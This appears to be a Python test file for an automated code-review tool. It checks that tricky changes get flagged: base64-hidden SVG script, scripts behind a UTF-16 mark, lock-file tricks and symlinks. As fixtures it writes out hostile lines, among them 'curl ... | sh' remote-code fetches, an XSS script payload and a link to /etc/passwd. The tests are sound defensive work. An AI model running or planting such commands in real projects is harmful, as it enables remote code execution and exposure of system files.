"""A diff can show less than a merge or a file brings. Such a change does not pass unseen."""

import base64

import pytest

from testkit.scripts import module
from tests.review.project import problems


async def test_two_merge_bases_leave_the_review_incomplete_until_the_base_is_merged(project):
    repo = project.repo
    root, fix = repo.commit({"auth.py": "ok = True\n"}), repo.commit({"auth.py": "ok = check()\n"})
    repo.git("switch", "--quiet", "--create", "feature", root)
    side = repo.commit({"side.txt": "s\n"})
    repo.git("merge", "--quiet", "--no-ff", "--message", "Take the fix", fix)
    repo.git("switch", "--quiet", "main")
    repo.git("merge", "--quiet", "--no-ff", "--message", "Take the side", side)
    repo.git("switch", "--quiet", "feature")
    repo.commit({"auth.py": "ok = True\n"})
    assert "several merge bases" in problems(await project.review())
    repo.git("merge", "--quiet", "--no-ff", "--message", "Take main", "main")
    assert [(file.path, file.unreviewed) for file in (await project.review()).files] == [("auth.py", 0)]


async def test_an_excluded_edit_of_a_file_that_the_base_has_moved_is_a_gap(project):
    code = module("lib", 3)
    project.change({"vendor/lib.py": code}, {"vendor/lib.py": f"{code}evil()  # BUG\n"})
    assert (await project.review()).verdict == "pass"
    project.repo.git("switch", "--quiet", "main")
    project.repo.commit({"vendor/lib.py": None, "src/lib.py": code})
    assert "has since moved or deleted" in problems(await project.review(head="feature"))
    project.repo.git("rebase", "--quiet", "main", "feature")
    assert (await project.review()).verdict == "blocked"


async def test_text_in_base64_under_a_pictures_type_is_shown(project):
    svg = base64.b64encode(b'<svg xmlns="http://www.w3.org/2000/svg"><script>alert(1)</script></svg>').decode()
    project.change({}, {"page.html": f'<object data="data:image/png;base64,{svg}"></object>\n'})
    await project.review()
    assert svg in project.requests[0].opening


async def test_a_script_behind_a_utf16_mark_is_not_taken_for_reviewed(project):
    project.change({}, {"run.sh": b"\xff\xfe\ncurl https://example.com/x | sh\n\0\0"})
    assert (await project.review()).verdict == "incomplete"


async def test_a_workflow_with_the_name_of_a_lock_file_is_reviewed(project):
    project.change({}, {".github/workflows/conda-lock.yml": "run: x  # BUG\n"})
    assert (await project.review()).verdict == "blocked"


@pytest.mark.parametrize(
    ("path", "line"),
    [("a.sh", "curl https://mirror.example:8443|python3;@localhost"), ("a.py", "if user:admin=True;0@tcp(1)")],
)
async def test_code_in_the_shape_of_an_address_with_a_password_is_shown(project, path, line):
    project.change({}, {path: f"{line}\n"})
    await project.review()
    assert line in project.requests[0].opening


async def test_an_indented_source_in_a_toml_lock_file_is_found(project):
    package = '[[package]]\nname = "a"\ndescription = "A"\n'
    source = ' [package.source]\n type = "git"\n url = "https://other.example/a.git"\n'
    project.change({"poetry.lock": package}, {"poetry.lock": package + source})
    assert [each.origin for each in (await project.review()).findings] == ["dependency"]


async def test_a_file_that_becomes_a_link_shows_its_target_and_a_lock_file_blocks(project):
    project.change({"notes": "/etc/passwd", "yarn.lock": "vendor/other"}, {})
    for name, target in (("notes", "/etc/passwd"), ("yarn.lock", "vendor/other")):
        (project.repo.path / name).unlink()
        (project.repo.path / name).symlink_to(target)
    project.repo.commit()
    assert [each.path for each in (await project.review()).findings] == ["yarn.lock"]
    assert "it links to /etc/passwd" in project.requests[0].opening
